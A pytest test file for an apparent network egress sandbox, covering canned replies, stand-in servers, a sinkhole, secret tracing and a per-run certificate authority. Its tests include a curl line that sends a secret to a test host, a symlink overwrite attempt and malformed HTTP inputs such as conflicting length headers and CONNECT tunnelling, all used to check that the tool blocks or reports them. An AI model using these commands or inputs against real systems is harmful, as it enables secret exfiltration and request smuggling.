"""Canned replies, a child that stands in, the sinkhole, and the run's CA."""

import json
import resource
from functools import partial

import pytest

from probe.egress import server, trust
from tests.probe.egress.rig import (
    ENV,
    KEY,
    SECRETS,
    STAND_IN,
    TO,
    counts,
    host,
    run_with_secrets,
    script,
    use_of,
)
from tests.support.needs import SERVERS
from tests.support.plans import acting, allow, child, python
from tests.support.witness import Witness

pytestmark = [pytest.mark.confined, pytest.mark.namespace, pytest.mark.usefixtures("resolver")]


def test_canned_replies(anyone):
    replies = [
        {"method": "get", "path": "/v1/*", "body": {"sky": "clear"}, "headers": {"X-A": "b"}},
        {"path": "/find?q=a b*", "status": 201, "body": "found [1]"},
        {"method": "POST", "path": "/v1/[x]", "status": 204},
        {"path": "/list", "body": [1, "{var.word}"]},
    ]
    code = r"""
on = connection()
first = ask("/v1/a/b?x=1", on=on)
assert (json.loads(first.data), first.headers["x-a"]) == ({"sky": "clear"}, "b")
assert first.headers["content-type"] == "application/json"
end = on.sock
assert ask("/find?q=a%20b&n=1", on=on).data == b"found [1]"
assert ask("/find?q=c", on=on).status == ask("/v1/a", b"unexpected", on=on).status == 404
assert ask("/v1/[x]", b"x" * 3_000_000, on=on).status == 204
assert ask("/list", method="HEAD", on=on).headers["content-length"] == "8"
assert ask("/list", on=on).data == b'[1,"hi"]' and on.sock is end
end = raw()
end.sendall(b"GET /list HTTP/1.1\r\n\r\nGET http://elsewhere.test/list HTTP/1.0\r\n\r\n")
assert rest(end).count(b'[1,"hi"]') == 2
end = raw()
end.sendall(b"POST /list HTTP/1.1\r\nExpect: 100-continue\r\nContent-Length: 1\r\n\r\n")
assert end.recv(99).startswith(b"HTTP/1.1 100 ")
"""
    plan = '[vars]\nword = "hi"\n' + host(replies=replies) + script(code, expect_hosts=["api"])
    outcome = anyone.run_plan(plan, "--strict")
    assert outcome.status == 0, outcome
    assert use_of(outcome) == {"mode": "replies", "requests": 10, "unmatched": 2}
    assert "api.test:443 POST /v1/a -> 404, no reply matches; body: unexpected" in outcome.report
    assert "Host api (replies): 10 requests, 2 unmatched; no secret sent." in outcome.stderr
    assert "api.test" not in outcome.stderr + str(outcome.receipt)


def test_a_step_can_require_a_call_of_its_own(world):
    plan = (
        host(replies=[{}]) + script("ask()", "one") + script("raw()", "two", expect_hosts=["api"])
    )
    outcome = world.run_plan(plan)
    assert [(f["code"], f["step"]) for f in outcome.receipt["findings"]] == [("STEP_FAILED", "two")]
    assert "no request went to api" in outcome.report


def test_a_child_stands_in(anyone):
    code = r"""
on = connection()
given = {"Host": "other.test", "X-Kept": "1", "Upgrade": "h2c", "Connection": "Upgrade"}
first = json.loads(ask("/a?b=%20", b"hello", given, on=on).data)
assert (first["path"], first["tail"]) == ("/base/a?b=%20", "hello"), first
assert first["headers"] == {
    "Host": "api.test", "Accept-Encoding": "identity", "Content-Length": "5", "X-Kept": "1"}, first
assert ask("/a", method="HEAD", on=on).data == b""
assert len(ask("/large?20", on=on).data) == 20 << 20
last = json.loads(ask("/a", iter([b"x" * 3_000_000] * 3), on=on).data)
assert (last["size"], last["peer"]) == (9_000_000, first["peer"])
assert ask("/once", on=on).data == b"bye"
while not seen(host="spy.test")[-1]["whole"]: time.sleep(0.01)
assert ask("/small", on=on).data == b"ok"
assert ask("/garbage").status == ask("/drop").status == 502
assert raises(http.client.RemoteDisconnected, lambda: ask("/drop", on=on))
end = raw()
end.sendall(b"GET /a HTTP/1.0\r\n\r\n")
assert b'"version": "HTTP/1.0"' in rest(end)
end = trusting().wrap_socket(raw(port=443), server_hostname="api.test")
end.sendall(b"POST /cut HTTP/1.1\r\nContent-Length: 2\r\n\r\n1")
assert end.recv(999).startswith(b"HTTP/1.1 200")
select.select([end], [], [])
end.sendall(b"2")
end = raw()
end.sendall(b"GET /small HTTP/1.1\r\n\r\n"); end.shutdown(socket.SHUT_WR)
assert rest(end).endswith(b"ok")
end = raw()
end.sendall(b"POST /early HTTP/1.1\r\nTransfer-Encoding: chunked\r\n\r\n1\r\nx\r\n")
assert end.recv(999).startswith(b"HTTP/1.1 413")
"""
    tables = STAND_IN + host(to=f"{TO}/base/") + host("spy", "spy.test", to=TO)
    outcome = anyone.run_plan(tables + script(code), "--strict")
    assert outcome.status == 0, outcome
    assert use_of(outcome) == {"mode": "to", "requests": 13, "failed": 3}


@pytest.mark.slow
def test_both_directions_stream_at_once(world):
    code = r"""
import threading
on = connection()
on.putrequest("POST", "/echo"); on.putheader("Transfer-Encoding", "chunked"); on.endheaders()
on.send(b"3\r\none\r\n")
answer = on.getresponse()
assert answer.read(3) == b"one"
on.send(b"3\r\ntwo\r\n")
assert answer.read(3) == b"two"
end, size = raw(), 40 << 20
head = b"POST /echo HTTP/1.1\r\nConnection: close\r\nContent-Length: %d\r\n\r\n" % size
threading.Thread(target=end.sendall, args=[head + b"!" * size]).start()
assert rest(end).count(b"!") == size
"""
    outcome = run_with_secrets(world, STAND_IN + host(to=TO), code)
    assert outcome.status == 0, outcome


def test_a_stand_in_that_is_still_starting_is_waited_for(world):
    late = f"import os, runpy, time\nwhile not os.path.exists('go'): time.sleep(0.01)\nrunpy.run_path({str(SERVERS / 'api.py')!r}, run_name='__main__')"  # noqa: E501
    early = """
import socket
end = socket.create_connection(("api.test", 80))
end.sendall(b"GET /small HTTP/1.0\\r\\n\\r\\n"); open("go", "w")
assert end.makefile("rb").read().endswith(b"ok")
"""
    plan = child("mock", python(late, "{port.mock}")) + host(to=TO)
    outcome = world.run_plan(plan + child("app", python(early), ready={"exit": True}))
    assert outcome.status == 0, outcome


def test_nothing_goes_to_a_stranger_on_the_stand_in_s_port(world):
    mock = acting("listen:127.0.0.1:{port.mock}", "until:work/leave")
    code = """
open("leave", "w")
while True:
    try: taken = socket.create_server(("127.0.0.1", int(os.environ["PORT"]))); break
    except OSError: time.sleep(0.01)
taken.setblocking(False)
assert ask().status == 502 and raises(BlockingIOError, taken.accept)
"""
    plan = child("mock", mock) + host(to=TO) + script(code, env={"PORT": "{port.mock}"})
    outcome = world.run_plan(plan)
    assert use_of(outcome) == {"mode": "to", "requests": 1, "failed": 1}, outcome
    assert outcome.status == 0 and "another program listens" in outcome.report


def test_the_sinkhole_shows_what_would_be_sent(world):
    code = "assert ask('/t?v=1', gzip.compress(b'event=start'), host='stats.test').status == 503\n"
    code += "assert ask('/', headers={'X-Key': KEY}).status == 503"
    outcome = run_with_secrets(world, host(remote=True, secrets=["key"]), code, "--sinkhole")
    assert outcome.codes == {"NETWORK_DENIED"} and outcome.receipt["sinkhole"], outcome
    assert use_of(outcome) == {"mode": "sinkhole", "requests": 1}
    assert "stats.test:443 POST /t?v=1 -> 503; body: event=start" in outcome.report
    assert "api.test:443 GET / -> 503; with the secret `key`" in outcome.report


def test_a_command_is_sinkholed_and_its_secret_traced(world):
    curl = 'echo "user = me:$KEY" | curl -s -K - https://stats.test/hello'
    flags = ["--secret", "KEY", "--allow", "attempt=stats.test"]
    outcome = world.run("run", "--sinkhole", *flags, "--", "sh", "-c", curl, env={"KEY": KEY})
    assert counts(outcome) == {"SECRET_SENT": 1}, outcome
    assert "curl put the secret `KEY` in a request to stats.test:443" in outcome.report


def test_the_authority_is_the_run_s_alone(world):
    code = f"""
from datetime import UTC, datetime, timedelta
from pathlib import Path
from cryptography import x509
own = Path(os.environ["NODE_EXTRA_CA_CERTS"]).read_bytes()
(authority,) = x509.load_pem_x509_certificates(own)
assert authority.not_valid_after_utc < datetime.now(UTC) + timedelta(hours=2)
assert os.environ["PROBE_ROOT"][-10:] in authority.subject.rfc4514_string()
for name in set({trust.BUNDLE_VARIABLES!r}) - {{"AWS_CA_BUNDLE"}}:
    bundle = Path(os.environ[name]).read_bytes()
    assert own in bundle and bundle.count(b"BEGIN CERTIFICATE") > 50
assert os.environ["AWS_CA_BUNDLE"] == "mine" and os.environ["JAVA_TOOL_OPTIONS"].endswith('" -Da=b')
assert ask().status == 200
nameless = ssl.create_default_context(cafile=os.environ["NODE_EXTRA_CA_CERTS"])
nameless.check_hostname = False
assert nameless.wrap_socket(raw(port=443)).getpeercert()["subjectAltName"] == (("DNS", "api.test"),)
files = [path for path in Path(os.environ["PROBE_ROOT"]).rglob("*") if path.is_file()]
assert len(files) == 3 and not any(b"PRIVATE" in path.read_bytes() for path in files)
"""
    env = {"AWS_CA_BUNDLE": "mine", "JAVA_TOOL_OPTIONS": "-Da=b"}
    outcome = world.run_plan(host(replies=[{}]) + script(code, env=env))
    assert outcome.status == 0, outcome


def test_the_authority_is_written_through_no_link(world):
    target = world.outside / "file"
    target.write_text("untouched")
    early = acting(f"symlink:.probe/roots.pem={target}", "attest:logs=logs", "release", "ready")
    outcome = world.run_plan(host(replies=[]) + child("c", early, sinks=["logs"]))
    assert (outcome.status, target.read_text()) == (3, "untouched"), outcome


UNREAD = {
    "own roots": "context = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)\n"
    "assert raises(ssl.SSLError, lambda: context.wrap_socket(raw(port=443), server_hostname='a'))",
    "a pin": "trusting().wrap_socket(raw(port=443), server_hostname='api.test').close()",
    "HTTP/2": r"end = raw(); end.sendall(b'PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n'); rest(end)",
    "a proxy": r"end = raw(); end.sendall(b'CONNECT b.test:443 HTTP/1.1\r\n\r\n'); rest(end)",
    "two lengths": "assert ask('/', b'x', {'Transfer-Encoding': 'chunked', 'Content-Length': 1})"
    ".status == 400",
    "a greeting awaited": "raw(port=3306).close()",
    "a long header": "assert ask('/', headers={'X-Long': 'x' * 70_000}).status == 431",
    "an endless header": r"end = raw(); end.sendall(b'GET / HTTP/1.1\r\nA: ' + b'x' * 200_000)"
    "\nassert b' 431 ' in end.recv(99)",
}


@pytest.mark.slow
@pytest.mark.parametrize("case", UNREAD)
def test_what_cannot_be_read_is_named_and_goes_nowhere(world, case):
    tables = STAND_IN + host(match="api.test:*", to=TO) + host("spy", "spy.test", to=TO)
    outcome = world.run_plan(tables + script(f"{UNREAD[case]}\nassert seen('spy.test') == []"))
    assert (outcome.status, counts(outcome, "warnings")) == (0, {"TRAFFIC_UNREAD": 1}), outcome
    assert use_of(outcome) == {"mode": "to", "unread": 1}
    assert "called api.test:" in outcome.report and "no tracked secret sent" not in outcome.stderr


def test_unread_traffic_fails_a_strict_run_unless_the_attempt_is_allowed(world):
    plan = host(replies=[]) + script(UNREAD["own roots"])
    assert world.run_plan(plan, "--strict").codes == {"TRAFFIC_UNREAD"}
    excused = world.run_plan(plan + allow(attempt="api.test:443"), "--strict")
    assert (excused.status, use_of(excused)["unread"]) == (0, 1), excused


def test_a_spare_connection_is_no_refusal(world):
    code = f"raw().close()\n{UNREAD['a pin']}\nask()"
    outcome = world.run_plan(host(replies=[{}]) + script(code), "--strict")
    assert outcome.status == 0, outcome


def test_an_allowance_passes_another_protocol_to_the_stand_in(world):
    greeter = """
import socket, sys
end = socket.create_server(("127.0.0.1", int(sys.argv[1]))).accept()[0]
end.sendall(b"hello "); end.sendall(end.makefile("rb").read().upper())
"""
    code = """
end = raw("db.test", 3306)
assert end.recv(6) == b"hello "
end.sendall(b"there"); end.shutdown(socket.SHUT_WR)
assert rest(end) == b"THERE"
"""
    plan = child("mock", python(greeter, "{port.mock}")) + host(match="db.test:3306", to=TO)
    outcome = world.run_plan(plan + allow(connect="db.test:3306") + script(code), "--strict")
    assert (outcome.status, use_of(outcome)) == (0, {"mode": "to", "unread": 1}), outcome
    assert outcome.receipt["allowances"][0]["used"]


def test_connections_past_the_limit_are_closed_and_reported(world):
    code = f"""
kept = [raw() for _ in range({server.MAX_CONNECTIONS})]
assert raw().recv(1) == b""
kept[0].sendall(b"GET / HTTP/1.0\\r\\n\\r\\n")
assert b" 200 " in rest(kept[0])
"""
    outcome = world.run_plan(host(replies=[{}]) + script(code))
    assert (outcome.status, counts(outcome, "warnings")) == (0, {"TRAFFIC_UNREAD": 1}), outcome


def test_an_address_allowance_does_not_let_a_name_s_address_out(world):
    with Witness(("0.0.0.0", 0)) as everywhere:
        code = f"assert ask(host='api.test:{everywhere.port}').status == 503"
        outcome = world.run_plan(host(replies=[]) + script(code) + allow(connect="198.18.0.0/15"))
        assert (outcome.codes, everywhere.count) == ({"NETWORK_DENIED"}, 0), outcome


def test_the_footprint_has_each_child_s_and_step_s_hosts(world):
    early = "import socket; socket.gethostbyname('Start.test')"
    code = "ask('/', KEY); ask(secure=False); ask('/', OTHER, host='stats.test')"
    tables = host(replies=[{}], secrets=["key"]) + child("app", python(early), ready={"exit": True})
    file = world.out / "footprint.json"
    outcome = run_with_secrets(world, tables + script("", "idle"), code, "--footprint", file)
    hosts = {name: actor["hosts"] for name, actor in json.loads(file.read_text())["actors"].items()}
    assert hosts == {
        "app": [{"host": "start.test", "port": None, "secrets": []}],
        "idle": [],
        "s": [
            {"host": "api.test", "port": 80, "secrets": []},
            {"host": "api.test", "port": 443, "secrets": ["key"]},
            {"host": "stats.test", "port": 443, "secrets": ["other"]},
        ],
    }, outcome
    assert "2 hosts asked for" in outcome.stderr and "hosts: api.test, stats.test" in outcome.report


@pytest.mark.slow
@pytest.mark.parametrize("mode", ["view", "copy"])
def test_it_works_in_a_workspace(anyone, mode):
    flags = ["--workspace", "--workspace-mode", mode, "--sinkhole", "--allow", "attempt=a.test"]
    outcome = anyone.run("run", "--strict", *flags, "--", "curl", "-sS", "https://a.test/")
    assert outcome.status == 0 and "a.test:443 GET / -> 503" in outcome.report, outcome


@pytest.mark.parametrize("library", ["dns", "brotli"])
def test_a_fault_of_the_gateway_is_never_a_success(world, library):
    """The first library is used on the main thread, and the second on a connection's."""
    (world.outside / f"{library}.py").write_text("raise ImportError")
    code = "raises(OSError, lambda: ask('/', b'?', {'Content-Encoding': 'br'}))"
    env = {"PYTHONPATH": str(world.outside)}
    plan = SECRETS + host(replies=[{}]) + script(code, env={"RES_OPTIONS": "timeout:1 attempts:1"})
    assert world.run_plan(plan, env=ENV | env).codes == {"UNEXPECTED_FAILURE"}


def test_a_connection_that_the_runner_has_no_descriptor_for_blocks_the_run(world):
    code = """
import resource
resource.setrlimit(resource.RLIMIT_NOFILE, (200, 200))
address = socket.gethostbyname("api.test")
kept = []
for _ in range(100):  # One at a time, since the kernel also limits descriptors that are in transit.
    kept.append(raw(address))
    kept[-1].sendall(b"GET / HTTP/1.1\\r\\nHost: api.test\\r\\n\\r\\n")
    kept[-1].recv(1)
"""
    few = partial(resource.setrlimit, resource.RLIMIT_NOFILE, (64, 200))
    outcome = world.run_plan(host(replies=[]) + script(code), preexec_fn=few)
    assert outcome.status == 3 and "ulimit -n" in outcome.stderr, outcome
